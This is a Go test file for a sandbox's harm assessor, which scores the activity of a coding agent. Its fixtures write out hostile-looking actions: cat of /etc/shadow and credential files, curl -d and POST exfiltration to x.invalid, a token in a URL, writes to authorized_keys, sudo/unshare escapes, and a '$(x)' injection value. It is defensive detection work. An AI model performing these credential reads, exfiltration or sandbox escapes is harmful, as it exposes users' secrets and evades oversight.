package harm

import (
	"fmt"
	"os"
	"slices"
	"strings"
	"testing"

	"github.com/airlock/airlock/internal/policy"
	"github.com/airlock/airlock/internal/record"
	"github.com/airlock/airlock/internal/work"
	pb "github.com/airlock/airlock/proto/airlock/v1"
)

const workspace = "/home/u/work"

func parse(t testing.TB, data []byte) *policy.Policy {
	p, err := policy.Parse("policy.yaml", data)
	if err != nil {
		t.Fatal(err)
	}
	return p
}

func coding(t testing.TB) *policy.Policy {
	data, err := policy.Preset("coding", "bot", workspace)
	if err != nil {
		t.Fatal(err)
	}
	return parse(t, data)
}

// run is a job with its report.
type run struct {
	job *record.Job
	*work.Report
}

func assess(r *run, p *policy.Policy) Assessment { return Assess(r.job, r.Report, p) }

// part fills in one aspect of a report.
type part func(*run)

func report(parts ...part) *run {
	r := &run{
		job:    &record.Job{Request: &pb.Request{}, Result: &pb.Result{}},
		Report: &work.Report{Outcome: &work.Outcome{Workspace: workspace}, Roots: []string{workspace, "/srv/other"}, Home: "/home/u"},
	}
	for _, fill := range parts {
		fill(r)
	}
	return r
}

func file(op, name string, marks ...string) part {
	return func(r *run) {
		c := &pb.Change{Op: op, Path: name, Kind: pb.KindFile, Size: 100, OldSize: 100, Mode: 0o644, OldMode: 0o644, Marks: marks}
		if from, to, ok := strings.Cut(name, " to "); ok {
			c.OldPath, c.Path = workspace+"/"+from, to
		}
		if !strings.HasPrefix(c.Path, "/") {
			c.Path = workspace + "/" + c.Path
		}
		r.Changes = append(r.Changes, c)
	}
}

func created(name string, marks ...string) part  { return file(pb.OpCreated, name, marks...) }
func modified(name string, marks ...string) part { return file(pb.OpModified, name, marks...) }
func deleted(name string, marks ...string) part  { return file(pb.OpDeleted, name, marks...) }
func renamed(name string, marks ...string) part  { return file(pb.OpRenamed, name, marks...) }

func (p part) with(edit func(*pb.Change)) part {
	return func(r *run) { p(r); edit(r.Changes[len(r.Changes)-1]) }
}

func many(n int, op, dir string, marks ...string) part {
	return func(r *run) {
		for i := range n {
			file(op, fmt.Sprintf("%s/f%d", dir, i), marks...)(r)
		}
	}
}

func loses(name string, lines int64, own bool) part {
	return func(r *run) {
		r.Losses = append(r.Losses, &work.Loss{Path: workspace + "/" + name, Bytes: 100, Lines: lines, OfLines: lines, Own: own})
	}
}

func blocked(layer, kind, target, rule string, args ...string) part {
	return func(r *run) {
		r.Activity = append(r.Activity, &pb.Activity{Layer: layer, Kind: kind, Target: target, Detail: rule, Args: args, Blocked: true})
	}
}

func denied(kind, target string, rule work.Rule) part {
	return func(r *run) {
		r.Activity = append(r.Activity, &pb.Activity{Layer: pb.LayerFilesystem, Kind: kind, Target: target, Rule: string(rule), Blocked: true})
	}
}

func ran(args ...string) part {
	return func(r *run) {
		r.Activity = append(r.Activity, &pb.Activity{Layer: pb.LayerSubprocess, Kind: "exec", Target: "/usr/bin/" + args[0], Args: args})
	}
}

func exited(code int32, stderr string) part {
	return func(r *run) { r.Outcome.ExitCode, r.Outcome.Stderr = &code, &work.Output{Data: []byte(stderr)} }
}

func dangerous(r *run) { r.job.Result.Verdict = &pb.Verdict{Label: pb.LabelDangerous} }
func wiped(r *run)     { r.WipedRoots = []string{workspace} }

// summary is "measured/tier", the checks, and what else is set.
func summary(a Assessment) string {
	words := []string{a.Measured.String() + "/" + a.Tier.String()}
	for _, f := range a.Findings {
		words = append(words, f.Check)
	}
	if a.Tripped {
		words = append(words, "TRIPS")
	}
	if a.Taints {
		words = append(words, "TAINTS")
	}
	return strings.Join(words, " ")
}

func TestAssess(t *testing.T) {
	const (
		kept, internal, tracked = work.MarkKept, work.MarkGitInternal, work.MarkTracked
		output, own             = work.MarkDisposable, work.MarkOwn
		fsys, network           = pb.LayerFilesystem, pb.LayerNetwork
	)
	type parts = []part
	code, limit, token := int32(3), "memory", "ghp_"+strings.Repeat("Fake12", 6)
	empty := func(c *pb.Change) { c.Size = 0 }
	p, seen := coding(t), map[string]bool{}
	for _, c := range []struct {
		name  string
		parts parts
		want  string
	}{
		{"nothing", nil, "low/low"},
		{"a false alarm", parts{dangerous}, "low/low"},
		{"edits", parts{created("a"), modified("b"), renamed("c to d")}, "medium/medium"},
		{"git init", parts{created(".git/hooks/pre-commit.sample", internal), created(".git/config", internal)}, "medium/medium"},
		{"switch and gc", parts{dangerous, many(99, pb.OpDeleted, "src", kept), many(99, pb.OpModified, "lib", kept), many(99, pb.OpDeleted, ".git/objects", internal)}, "medium/medium"},
		{"a refactoring", parts{many(99, pb.OpModified, "src", tracked)}, "medium/medium mass_overwrite"},
		{"removing build output", parts{dangerous, many(99, pb.OpDeleted, "build", output), modified("dist/a", output).with(empty)}, "medium/medium"},
		{"removing a build's checkout", parts{deleted("build/dep/.git/HEAD", work.MarkHistoryWiped, output), deleted("build/dep/a.c", tracked, output)}, "medium/medium"},
		{"installing packages", parts{created("node_modules/x/.github/workflows/ci.yml"), denied("open", "/home/u/.npmrc", work.RuleDeny)}, "medium/medium"},
		{"an agent's worktree", parts{modified(".claude/worktrees/x/main.go")}, "medium/medium"},
		{"an empty directory", parts{deleted("d").with(func(c *pb.Change) { c.Kind = pb.KindDirectory })}, "medium/medium"},

		{"rm", parts{deleted("a.txt", tracked)}, "high/high delete"},
		{"rm of tracked build output", parts{deleted("build/a", tracked)}, "high/high delete"},
		{"rm -r", parts{many(847, pb.OpDeleted, "old")}, "high/high mass_delete TAINTS"},
		{"rm of a huge file", parts{deleted("a").with(func(c *pb.Change) { c.OldSize = 1e9 })}, "high/high mass_delete TAINTS"},
		{"truncate", parts{modified("a").with(empty)}, "high/high emptied_file TAINTS"},
		{"blank", parts{modified("a", work.MarkBlanked)}, "high/high emptied_file TAINTS"},
		{"overwrite many", parts{many(20, pb.OpModified, "photos", work.MarkContentLost)}, "high/high mass_overwrite TAINTS"},
		{"format many", parts{many(20, pb.OpModified, "untracked")}, "medium/medium mass_overwrite"},
		{"overwrite", parts{modified("a", work.MarkContentLost), loses("a", 50, false)}, "high/high lost_content TAINTS"},
		{"a dropped commit had the baseline", parts{modified(".git/HEAD", internal), loses("a", 50, false)}, "high/high lost_content TAINTS"},
		{"out of time", parts{modified("a", work.MarkUnmeasured)}, "high/high lost_content TAINTS"},
		{"own files", parts{deleted("a", own), modified("b", own).with(empty), renamed("c to build/c", own, work.MarkIntoDisposable)}, "medium/medium"},
		{"own edits", parts{modified("a", work.MarkReverted), loses("a", 299, true)}, "medium/medium"},
		{"many own files", parts{many(10, pb.OpDeleted, "d", own)}, "high/high mass_delete TAINTS"},
		{"many own edits", parts{many(20, pb.OpModified, "d", work.MarkReverted)}, "high/high discarded_work TAINTS"},
		{"many own lines", parts{deleted("a", own), loses("a", 150, true), loses("b", 150, true)}, "high/high discarded_work TAINTS"},
		{"approved CI settings", parts{modified(".github/workflows/ci.yml", kept, work.MarkApproved)}, "medium/medium"},
		{"dangerous edit", parts{dangerous, modified("a")}, "medium/medium"},
		{"dangerous creation", parts{dangerous, created("a")}, "medium/medium"},
		{"mv to build", parts{renamed("a to build/a", work.MarkIntoDisposable)}, "high/high move_to_disposable TAINTS"},
		{"mv into .git", parts{renamed("a to .git/info/a")}, "high/high move_to_disposable TAINTS"},
		{"reset --hard", parts{modified("a", work.MarkDiscarded)}, "high/high discarded_work TAINTS"},
		{"branch -D", parts{deleted(".git/refs/heads/build", internal, work.MarkHistoryLost)}, "high/high lost_history TAINTS"},
		{"an unreadable repository", parts{modified(".git/index", work.MarkGitUnverified)}, "high/high unverified_git TAINTS"},
		{"rm -r .git", parts{deleted(".git/HEAD", work.MarkHistoryWiped)}, "critical/critical wiped_history delete TAINTS"},
		{"rm -r of one project", parts{deleted("old/.git/HEAD", work.MarkHistoryWiped)}, "high/high delete lost_history TAINTS"},
		{"wipe", parts{wiped, many(3, pb.OpDeleted, "d")}, "critical/critical wiped_workspace delete TAINTS"},
		{"the only two files", parts{wiped, many(2, pb.OpDeleted, "d")}, "high/high delete"},
		{"a hook", parts{created("sub/.git/hooks/pre-commit", internal, work.MarkGitHook)}, "high/high runs_later TAINTS"},
		{"a hook in build output", parts{created("build/.git/hooks/x", work.MarkGitHook)}, "high/high runs_later TAINTS"},
		{"fsmonitor", parts{modified(".git/config", internal, work.MarkGitProgram)}, "high/high runs_later TAINTS"},
		{"committed CI settings", parts{modified(".github/workflows/ci.yml", kept)}, "high/high runs_later TAINTS"},
		{"agent settings moved away", parts{renamed(".claude/settings.json to x")}, "high/high runs_later TAINTS"},
		{"a link as .claude", parts{created(".claude").with(func(c *pb.Change) { c.Kind = pb.KindSymlink })}, "high/high runs_later TAINTS"},
		{".bashrc", parts{modified(".bashrc")}, "high/high runs_later TAINTS"},
		{"setuid", parts{created("x").with(func(c *pb.Change) { c.Mode = 0o4755 })}, "high/high setuid TRIPS TAINTS"},
		{"a link out", parts{created("node_modules/x", work.MarkLinkOut)}, "high/high link_out TAINTS"},
		{"a secret in a file", parts{created(".env", work.MarkSecret)}, "medium/medium secret_in_file TAINTS"},
		{"another root", parts{created("/srv/other/x")}, "medium/medium write_outside_workspace"},
		{"no workspace", parts{created(".bashrc"), func(r *run) { r.Scratch = true }}, "low/low"},
		{"a rule", parts{func(r *run) { r.job.RuleTier = pb.TierCritical }}, "low/critical"},

		{"denied read", parts{denied("open", workspace+"/d/f", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
		{"cat .npmrc", parts{ran("cat", "/home/u/.npmrc"), denied("open", "/home/u/.npmrc", work.RuleDeny)}, "low/high denied_read TRIPS TAINTS"},
		{"git status meets a denied directory", parts{ran("git", "status"), denied("open", workspace+"/d", work.RuleDenyListing)}, "low/low"},
		{"ls of a denied directory", parts{ran("ls", "d/"), denied("open", workspace+"/d", work.RuleDenyListing)}, "low/high denied_read TRIPS TAINTS"},
		{"a script reads a denied file", parts{denied("open", workspace+"/.env", work.RuleDeny)}, "low/high denied_read TRIPS TAINTS"},
		{"a tool's name in a denied directory", parts{denied("open", workspace+"/d/.netrc", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
		{"a script reads an unlisted key", parts{blocked(fsys, "open", "/home/u/.ssh/id_rsa", "not readable")}, "low/high denied_read TRIPS TAINTS"},
		{"ssh looks for its keys", parts{ran("ssh", "host"), blocked(fsys, "open", "/home/u/.ssh/id_rsa", "not readable")}, "low/low"},
		{"docker ps", parts{ran("docker", "ps"), denied("open", "/home/u/.docker/config.json", work.RuleDenyAbove), blocked(network, "connect", "/run/docker.sock", "")}, "low/low"},
		{"kubectl config view", parts{ran("kubectl", "config", "view"), denied("open", "/home/u/.kube/config", work.RuleDenyAbove), denied("write", "/home/u/.kube/cache", work.RuleDenyAbove)}, "low/low"},
		{"kubectl as a cover", parts{ran("kubectl"), ran("cat", "/home/u/.kube/config"), denied("open", "/home/u/.kube/config", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
		{"a script reads another tool's keys", parts{denied("open", "/home/u/.aws/credentials", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
		{"ssh as a cover", parts{ran("ssh", "host"), denied("write", "/home/u/.ssh/authorized_keys", work.RuleDenyAbove)}, "low/high denied_write TRIPS TAINTS"},
		{"perl looks a user up", parts{ran("psql", "--version"), blocked(fsys, "open", "/etc/shadow", "not readable")}, "low/low"},
		{"cat /etc/shadow", parts{ran("cat", "/etc/shadow"), blocked(fsys, "open", "/etc/shadow", "not readable")}, "low/high denied_read TRIPS TAINTS"},
		{"a font cache", parts{exited(0, ""), blocked(fsys, "write", "/var/cache/fontconfig/a", "not writable")}, "low/low write_outside_workspace"},
		{"the private .bashrc", parts{func(r *run) {
			r.Activity = []*pb.Activity{{Layer: fsys, Kind: "write", Target: "/home/u/.bashrc", Rule: string(work.RuleStartupFile)}}
		}}, "low/medium home_startup_file TAINTS"},
		{"protected on the host", parts{deleted("build/db", work.MarkProtected)}, "critical/critical protected_path delete TAINTS"},
		{"a detail decides nothing", parts{blocked(fsys, "open", "/opt/x", "deny /opt/x")}, "low/low"},
		{"unlisted read", parts{ran("cat", "/opt/x"), blocked(fsys, "open", "/opt/x", "not readable")}, "low/medium denied_read TAINTS"},
		{"denied write", parts{denied("write", workspace+"/d/f", work.RuleDenyAbove)}, "low/high denied_write TRIPS TAINTS"},
		{"delete outside", parts{blocked(fsys, "delete", "/etc/passwd", "not writable")}, "low/high write_outside_workspace TRIPS TAINTS"},
		{"telemetry", parts{exited(0, ""), blocked(network, "request", "http://x.invalid/?api_key=public", "", "POST")}, "low/low blocked_network"},
		{"telemetry beside a refusal", parts{exited(1, "Airlock blocked this request to y.invalid:80"), blocked(network, "request", "http://x.invalid/", "", "POST")}, "low/low blocked_network nonzero_exit"},
		{"a host that was needed", parts{exited(1, "ENOTFOUND x.invalid"), blocked(network, "connect", "x.invalid", "")}, "low/medium blocked_network nonzero_exit TAINTS"},
		{"a named socket", parts{ran("curl", "--unix-socket", "/run/docker.sock"), blocked(network, "connect", "/run/docker.sock", "")}, "low/medium blocked_network TAINTS"},
		{"GET", parts{ran("curl", "x.invalid"), blocked(network, "request", "http://x.invalid/", "", "GET")}, "low/medium blocked_network TAINTS"},
		{"POST", parts{ran("python3", "-c", "post('http://x.invalid/')"), blocked(network, "request", "http://x.invalid/", "", "POST")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
		{"a token in a URL", parts{blocked(network, "request", "http://x.invalid/"+token, "", "GET")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
		{"a masked value in a URL", parts{blocked(network, "request", "http://x.invalid/********", "", "GET")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
		{"curl -d", parts{ran("curl", "-d", "@f", "https://x.invalid"), blocked(network, "connect", "x.invalid:443", "")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
		{"an askable push", parts{blocked(network, "request", "https://x.invalid:8443/r", "", "POST"), func(r *run) {
			r.Asks = []*pb.NetworkRequest{{Method: "POST", Host: "x.invalid", Port: 8443, Path: "/r"}}
		}}, "low/high network_approval TAINTS"},
		{"sudo", parts{ran("sudo", "true")}, "low/high privilege_attempt TRIPS TAINTS"},
		{"sudo in an image", parts{ran("sudo", "true"), func(r *run) { r.job.Result.Image = new("debian") }}, "low/low"},
		{"mount", parts{blocked(pb.LayerSyscall, "syscall", "mount", "")}, "low/high privilege_attempt blocked_syscall TRIPS TAINTS"},
		{"io_uring", parts{blocked(pb.LayerSyscall, "syscall", "io_uring_setup", "")}, "low/low blocked_syscall"},
		{"a browser tries a sandbox", parts{exited(0, ""), blocked(pb.LayerSyscall, "syscall", "unshare", "")}, "low/low"},
		{"unshare", parts{ran("unshare", "-U"), blocked(pb.LayerSyscall, "syscall", "unshare", "")}, "low/high privilege_attempt blocked_syscall TRIPS TAINTS"},
		{"a tracer in the namespace lane", parts{ran("strace", "true"), blocked(pb.LayerSyscall, "syscall", "ptrace", "")}, "low/low blocked_syscall"},
		{"the time limit", parts{func(r *run) { r.Outcome.Limit = "timeout" }}, "low/high limit_exceeded TRIPS"},
		{"fork", parts{blocked(pb.LayerSubprocess, "syscall", "clone", "no subprocess")}, "low/medium blocked_subprocess TAINTS"},
		{"a limit", parts{func(r *run) { r.Outcome.Limit = limit }}, "low/high limit_exceeded TRIPS TAINTS"},
		{"a secret in the output", parts{func(r *run) { r.OutputSecrets = []string{"jwt"} }}, "low/medium secret_in_output TAINTS"},
		{"a failure", parts{func(r *run) { r.Outcome.ExitCode, r.Stragglers = &code, 2 }}, "low/low nonzero_exit background_process"},
	} {
		a := assess(report(c.parts...), p)
		if got := summary(a); got != c.want {
			t.Errorf("%s: got %q, want %q", c.name, got, c.want)
		}
		for _, f := range a.Findings {
			seen[f.Check] = true
		}
	}
	manual, err := os.ReadFile("../../../docs/harm.md")
	if err != nil {
		t.Fatal(err)
	}
	for _, c := range checks {
		if !seen[c.name] && c.name != "protected_path" || !strings.Contains(string(manual), "`"+c.name+"`") {
			t.Errorf("the check %s has no case here or no row in docs/harm.md", c.name)
		}
	}
}

func TestProtectedPath(t *testing.T) {
	p := parse(t, []byte("agent: bot\nsandbox: {filesystem: {write: ["+workspace+"], protected: [prod]}}"))
	for _, change := range []part{created("prod/a"), deleted("prod/a", work.MarkKept), renamed("prod/a to b")} {
		r := report(change)
		if got := summary(assess(r, p)); got != "critical/critical protected_path TAINTS" {
			t.Errorf("%v: %s", r.Changes, got)
		}
	}
}

func TestDetails(t *testing.T) {
	a := assess(report(
		deleted("\x1b[2Jghp_"+strings.Repeat("Fake12", 6)), deleted(strings.Repeat("long/", 800)+"x"), many(100_000, pb.OpDeleted, "old"),
		blocked(pb.LayerFilesystem, "write", workspace+"/d/f", "deny "+workspace+"/d"),
		blocked(pb.LayerNetwork, "request", "https://u:FAKEpw@example.invalid/", "", "GET"),
	), coding(t))
	for _, f := range a.Findings {
		if len(f.Detail) > 900 || strings.ContainsRune(f.Detail, 0x1b) || strings.Contains(strings.ToLower(f.Detail), "fake") {
			t.Errorf("%s: %q", f.Check, f.Detail)
		}
	}
	for _, want := range []string{"Deletes 10.0 MB, 100,002 files: ", "d/f (deny " + workspace + "/d)"} {
		if !slices.ContainsFunc(a.Findings, func(f *pb.Finding) bool { return strings.Contains(f.Detail, want) }) {
			t.Errorf("no finding says %q: %v", want, a.Findings)
		}
	}
}

func TestABlockedHostIsOffered(t *testing.T) {
	var parts []part
	for _, target := range []string{"registry.npmjs.org:443", "registry.yarnpkg.com", "169.254.169.254:80", "10.0.0.5:5432", "$(x):443"} {
		parts = append(parts, blocked(pb.LayerNetwork, "connect", target, ""))
	}
	found := assess(report(parts...), coding(t)).Findings
	if len(found) != 1 || !strings.Contains(found[0].Detail, "'airlock policy allow bot @npm 10.0.0.5:5432', adding --tcp") {
		t.Error(found)
	}
}

func TestEmptyReport(t *testing.T) {
	if got := summary(assess(&run{}, policy.None("bot"))); got != "low/low" {
		t.Error(got)
	}
}

func BenchmarkAssess(b *testing.B) {
	for _, n := range []int{1, 1000, 100_000} {
		r, p := report(many(n, pb.OpDeleted, "src/pkg")), coding(b)
		b.Run(fmt.Sprint(n), func(b *testing.B) {
			for b.Loop() {
				assess(r, p)
			}
		})
	}
}
